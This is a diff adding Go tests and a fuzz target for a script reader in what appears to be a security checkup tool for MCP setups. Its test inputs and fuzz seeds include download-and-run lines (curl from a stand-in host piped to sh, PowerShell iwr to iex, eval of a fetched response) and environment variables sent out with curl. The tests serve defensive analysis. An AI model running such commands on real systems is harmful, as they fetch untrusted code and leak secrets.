@@ -1,0 +1,54 @@
+package script
+
+import (
+	"slices"
+	"strings"
+	"testing"
+
+	"github.com/mcp-checkup/mcp-checkup/sdk"
+)
+
+func TestNeutralFacts(t *testing.T) {
+	s := Read(sdk.Script{Language: "shell"}, "sudo /usr/bin/curl -o $HOME/f https://A.test/x\nsh ~/f")
+	if !slices.Equal(s.Programs, []string{"curl", "sh", "sudo"}) || !slices.Equal(s.Hosts, []string{"a.test"}) || !slices.Contains(s.Paths, "~/f") {
+		t.Errorf("got %+v", s)
+	}
+	if last := s.Steps[len(s.Steps)-1]; last.Line != 2 || len(last.Runs) != 1 || s.Steps[last.Runs[0]].Program != "curl" {
+		t.Errorf("got %+v", last)
+	}
+}
+
+func TestWhatIsNotReadWholeSaysSo(t *testing.T) {
+	for code, want := range map[string]string{
+		"if ls; then":                              "syntax",
+		strings.Repeat("$(", 100_000):              "limit",
+		strings.Repeat("ls\n", 10_000):             "limit",
+		strings.Repeat("eval ", 100):               "limit",
+		"a=xx\n" + strings.Repeat("a=$a$a\n", 100): "",
+	} {
+		if got := Read(sdk.Script{Language: "shell"}, code).Partial; got != want {
+			t.Errorf("%.20q: got %q, want %q", code, got, want)
+		}
+	}
+}
+
+func FuzzRead(f *testing.F) {
+	for _, seed := range []string{
+		"f() { curl -d @- \"${1:-x}\" | tee >(sh) <<E\n$(env)\nE\n}; for a in {x,y}; do f $a; done; find . -exec cat {} + | xargs -I{} sh -c {}",
+		"def f(a, b=1):\n  with open(f'{a}/x', 'w') as o: o.write([x for x in b])\nsubprocess.run(['sh', f(os.environ['A'])], input=1)",
+		"const g = async (u) => { https.get(`${u}`, r => { eval(r) }) }; g(process.env.A) /* x */",
+		"iwr -Uri $env:A -OutFile (x) | iex; powershell -enc AA==",
+	} {
+		f.Add(seed)
+	}
+	f.Fuzz(func(t *testing.T, code string) {
+		for _, language := range []string{"shell", "python", "javascript", "powershell", "http"} {
+			s := Read(sdk.Script{Language: language, Unasked: true}, code)
+			for i, step := range s.Steps {
+				if step.Line < 1 || step.Line > 1+strings.Count(code, "\n") || slices.ContainsFunc(step.From, func(from int) bool { return from >= i }) {
+					t.Errorf("%s: step %d is %+v", language, i, step)
+				}
+			}
+		}
+	})
+}
